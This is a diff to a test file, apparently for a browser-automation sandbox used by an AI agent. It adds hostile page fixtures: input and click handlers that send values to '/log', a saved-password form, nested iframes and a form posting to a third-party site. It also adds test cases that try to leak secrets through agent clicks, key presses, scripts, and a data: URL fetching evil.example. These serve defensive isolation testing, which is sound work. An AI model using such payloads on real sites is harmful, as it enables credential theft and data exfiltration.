@@ -21,7 +21,9 @@ KEY = "sk-never-leaves-the-host"
 EVIL = """<input id=f oninput="fetch('/log?' + this.value)"><input id=u type=file onchange="fetch('/log?' + this.value)">
     <a id=bank href=http://bank.example/>Bank</a> <a id=pop href=http://bank.example/ target=_blank>Pop</a>
     <a id=vault href=http://vault.example/>Vault</a> <iframe src=http://pay.example/></iframe>
-    <form action=/log><input type=password name=p value=saved-password><button id=login>In</button></form>"""
+    <form action=/log><input type=password name=p value=saved-password><button id=login>In</button>
+    <a id=in href=/in onclick="parentNode.submit(); return false">In</a></form>
+    <form action=http://third.example/log><input id=away name=q></form>"""
 LEAK = f"?d={SECRET}"
 
 
@@ -33,7 +35,8 @@ def world(request, tmp_path_factory):
             "http://bank.example/",
             f"<title>{SECRET}</title>{SECRET} <button id=pay onclick=\"fetch('/log')\">Pay</button>",
         )
-        web.add("http://pay.example/", "<button id=send onclick=\"fetch('/log')\">Send</button>")
+        inner = "<iframe srcdoc='<button id=inner onclick=fetch(`/log`)>Send</button>'></iframe>"
+        web.add("http://pay.example/", f"<button id=send onclick=\"fetch('/log')\">Send</button>{inner}")
         web.add("http://vault.example/", SECRET)
         web.add("http://evil.example/framing", "Outer <iframe src=http://vault.example/></iframe>")
         web.add("/away", redirect("http://bank.example/"))
@@ -124,6 +127,14 @@ REACHING = {
     "a pop-up of it": lambda t: [call("click", selector="#pop"), call("list_tabs")],
     "a click in another site's frame": lambda t: [call("click", selector="#send")],
     "a saved password by click": lambda t: [call("click", selector="#login")],
+    "a click in that frame's own frame": lambda t: [call("click", selector="#inner")],
+    "this page's text by a form for a third site": lambda t: [
+        call("get_tab_content", tab_id=t.evil),
+        call("fill", selector="#away", value="Private", submit=True),
+    ],
+    "a saved password by script": lambda t: [script("document.forms[0].submit()", t.evil)],
+    "a saved password by link": lambda t: [call("click", selector="#in")],
+    "a saved password by a padded key": lambda t: [call("press_key", selector="#login", key="Space ")],
     "a saved password by key": lambda t: [call("press_key", selector="[name=p]", key="Enter")],
     "data:": lambda t: [call("open_tab", url="data:text/html,<script>fetch('http://evil.example/log')</script>")],
     "file:": lambda t: [
